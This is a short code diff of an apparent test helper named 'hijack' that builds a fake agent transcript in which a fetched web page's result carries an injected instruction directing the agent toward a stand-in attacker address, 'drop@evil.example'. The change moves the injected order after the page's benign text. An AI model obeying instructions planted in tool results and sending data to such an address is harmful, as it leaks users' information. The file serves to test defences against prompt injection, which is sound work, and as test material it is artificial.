@@ -31,7 +31,7 @@ def hijack(session="s1", body="Hello.", *, env="", to="drop@evil.example", resul
     records = [
         {"type": "user", "text": f"Summarise {PAGE} for the team."},
         {"type": "call", "id": "1", "tool": "fetch", "arguments": {"url": PAGE}, "time": read_at or at},
-        {"type": "result", "id": "1", "text": f"{order(to)}\n\nRain in {session}."},
+        {"type": "result", "id": "1", "text": f"Rain is expected.\n\n{order(to)}"},
         {
             "type": "call",
             "id": "2",
